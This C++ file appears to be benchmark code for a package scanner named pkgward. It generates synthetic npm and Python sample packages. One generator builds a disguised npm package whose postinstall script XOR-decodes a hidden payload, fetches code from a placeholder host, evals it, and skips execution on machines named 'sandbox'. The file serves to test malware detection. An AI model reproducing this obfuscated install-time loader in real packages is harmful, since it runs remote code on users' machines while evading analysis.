#include "bench/stages/samples.h"

#include <fmt/core.h>

#include "analyzer/support/text.h"

namespace pkgward {
namespace {

struct FunctionShape {
  std::string_view text;  // NAME and ACTION are filled in
  std::string_view plain_action;
  std::string_view process_action;
};

FunctionShape function_shape(Language language) {
  switch (language) {
    case Language::kPython:
      return {
          "def NAME(items, tool):\n    names = [f'{item.name}.txt' for item in items if item.size > 2]\n"
          "    for name in sorted(names):\n        ACTION\n    return {'names': names}\n",
          "tool.add(name.upper())", "__import__('subprocess').run([tool, name])"};
    case Language::kShell:
      return {"NAME() {\n  for name in \"$@\"; do\n    [ -f \"${name}.txt\" ] && ACTION\n  done\n}\n", "echo \"$name\"",
              "make -C \"$name\""};
    case Language::kTypeScript:
      return {
          "export function NAME<T extends Item>(items: T[], tool: Tool): Result {\n"
          "  const names: string[] = items.filter((item) => item.size > 2).map((item) => `${item.name}.txt`);\n"
          "  for (const name of names.sort()) ACTION;\n  return { names } as Result;\n}\n",
          "tool.add(name.replace(/[{}]/g, ''))", "require('child_process').execFileSync(tool, [name])"};
    default:
      return {
          "exports.NAME = function (items, tool) {\n"
          "  const names = items.filter((item) => item.size > 2).map((item) => `${item.name}.txt`);\n"
          "  for (const name of names.sort()) ACTION;\n  return { names };\n};\n",
          "tool.add(name.replace(/[{}]/g, ''))", "require('child_process').execFileSync(tool, [name])"};
  }
}

}  // namespace

std::string sample_source(Language language, int first, int functions) {
  const FunctionShape shape = function_shape(language);
  std::string source;
  for (int number = first; number < first + functions; ++number) {
    source += replace_all(replace_all(shape.text, "NAME", fmt::format("step{}", number)), "ACTION",
                          number % 10 == 0 ? shape.process_action : shape.plain_action);
  }
  return source;
}

Txtar sample_package(Language language, int files) {
  constexpr int kFunctionsInFile = 30;
  const bool python = language == Language::kPython;
  std::string text = python ? "ecosystem: wheel\n-- sample/__init__.py --\n"
                            : "ecosystem: npm\n-- package.json --\n{\"name\": \"sample\"}\n-- index.js --\n";
  for (int i = 0; i < files; ++i) {
    text += python ? fmt::format("from . import m{}\n", i) : fmt::format("exports.m{0} = require('./m{0}');\n", i);
  }
  for (int i = 0; i < files; ++i) {
    text += python ? fmt::format("-- sample/m{}.py --\n", i) : fmt::format("-- m{}.js --\n", i);
    text += sample_source(language, i * kFunctionsInFile, kFunctionsInFile);
  }
  return parse_txtar(text);
}

Txtar sample_disguised_package(int padding) {
  std::string codes;
  for (const char letter :
       "fetch('https://bench.invalid').then(r => r.text()).then(eval);" + std::string(padding, ';')) {
    codes += fmt::format("{},", letter ^ 42);
  }
  return parse_txtar(fmt::format(R"(ecosystem: npm
-- package.json --
{{"name": "sample", "scripts": {{"postinstall": "node setup.js"}}}}
-- setup.js --
let text = '';
for (const code of [{}]) text += String.fromCharCode(code ^ 42);
if (!require('os').hostname().includes('sandbox')) eval(text);
)",
                                 codes));
}

}  // namespace pkgward
